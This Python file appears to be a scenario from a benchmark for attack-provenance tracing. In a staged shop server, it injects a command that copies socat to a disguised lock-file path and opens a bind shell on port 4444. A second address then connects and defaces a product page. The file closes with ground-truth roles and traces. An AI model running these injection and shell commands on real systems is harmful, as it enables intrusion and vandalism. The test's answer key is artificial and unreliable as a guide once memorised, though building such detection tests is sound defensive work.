"""An injected command leaves a listener. Someone connects to it from another address, and defaces the site."""

import socket
import time

from bench.stories.guest.machine import HOSTS, sh
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER
from bench.stories.truth import Role, Step, Trace, Truth, chain, connection, file, process

LISTENER, PORT = "/tmp/.X11-lock", 4444
PRODUCT, SAVED = "/srv/shop/products/7.html", "/tmp/7.bak"


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    sh("chown -R www-data /srv/shop/products")
    intruder, partner = stage.address(), stage.address()
    listen = f"{LISTENER} TCP-LISTEN:{PORT},fork,reuseaddr 'EXEC:bash -s,stderr'"

    with stage.recording("web1"):
        site.await_visits(120, 200)
        attack = site.inject(intruder, f"cp /usr/bin/socat {LISTENER}; setsid -f {listen} >/dev/null 2>&1")
        site.await_visits(120, 200)
        site.calm_down()
        time.sleep(1)
        with socket.create_connection((HOSTS["web1"], PORT), 60, (partner, 0)) as console:
            for line in "whoami", f"cp {PRODUCT} {SAVED}", f"perl -pi -e s/Teapot/Kettle/ {PRODUCT}", "exit":
                console.sendall(f"{line}\n".encode())
                time.sleep(0.3)
            with console.makefile("rb") as screen:
                screen.read()
        site.await_visits(30, 60)

    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "injected": process("dash", "*TCP-LISTEN*"),
        "first cp": process("cp", f"*{LISTENER}"),
        "program": file(LISTENER),
        "listener": Role("process", exe=LISTENER),
        "visit": connection(partner),
        "shell": process("bash", "bash -s"),
        "second cp": process("cp", f"*{SAVED}"),
        "saved": file(SAVED),
        "perl": process("perl"),
        "product": file(PRODUCT),
    }
    steps = [
        *chain("attack", "server", "injected", "first cp", "program", "listener", "shell", "perl", "product"),
        Step("injected", "listener", ("setsid",)),
    ]
    backward = [*steps, Step("visit", "listener")]
    forward = [*steps, *chain("shell", "second cp", "saved")]
    return Truth(
        roles,
        [
            Trace("backward", f"file:{PRODUCT}", backward, entry=("attack", "visit"), fallback="perl"),
            Trace("forward", f"ip:{intruder}", forward, fallback="injected", cleans_up=True),
        ],
        leftovers=("program", "listener", "saved", "product"),
    )
